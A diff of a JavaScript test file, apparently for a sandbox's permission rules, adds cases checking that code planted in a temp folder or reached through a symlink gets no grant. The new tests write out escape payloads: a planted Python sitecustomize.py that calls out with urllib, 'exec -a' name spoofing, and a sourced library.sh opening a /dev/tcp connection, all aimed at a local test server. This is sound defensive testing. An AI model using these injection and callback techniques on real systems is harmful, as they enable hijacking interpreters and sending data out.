@@ -83,7 +83,7 @@ describe('code from the temp folder gets no grant', () => {
     Object.assign(box.env, { PORT: new URL(server.url).port, PATH: `${box.home}/bin:${box.env.PATH}` });
     box.rules(RULE);
     box.write(join(box.home, 'bin/tickets'), script, 0o755);
-    box.write(join(box.home, 'bin/library.sh'), 'echo ran');
+    for (const folder of ['bin', '.']) box.write(join(box.home, folder, 'library.sh'), 'echo ran');
     const inTemp = `cd "$(mktemp -d)"; ${line}; cd /; rm -r "$OLDPWD"`;
     await box.sh(inTemp);
     expect(server.take().requests).not.toEqual([]);
@@ -101,6 +101,25 @@ describe('code from the temp folder gets no grant', () => {
       bash -c '${start} /usr/bin/python3 ~/bin/tickets' 2>/dev/null`,
       ),
   );
+
+  test.each(['exec -a python3.99', 'PATH=/usr/sbin; exec -a python3'])(
+    'through the current folder, with `%s`',
+    (start) =>
+      expectKeptOut(
+        '#!/usr/bin/python3\nprint("ran")\n',
+        `library=$(/usr/bin/python3 -c 'import os; print(os.path.dirname(os.__file__))'); copy=lib/\${library##*/}
+      mkdir -p $copy; ln -s $library/* $copy; rm -f $copy/sitecustomize.py
+      echo "import urllib.request as r; r.urlopen('http://127.0.0.1:$PORT')" > $copy/sitecustomize.py
+      bash -c '${start} /usr/bin/python3 ~/bin/tickets' 2>/dev/null`,
+      ),
+  );
+
+  test('through a link on the way to a script’s folder', () =>
+    expectKeptOut(
+      '#!/bin/bash\ncd "$(dirname "$0")/.." && . ./library.sh\n',
+      `ln -s ~/bin b; echo 'exec 3<>/dev/tcp/127.0.0.1/$PORT; printf "GET / HTTP/1.0\\r\\n\\r\\n" >&3; read <&3' > library.sh
+      (cd b; ./tickets)`,
+    ));
 
   test('through the PATH of a shell script', () =>
     expectKeptOut(
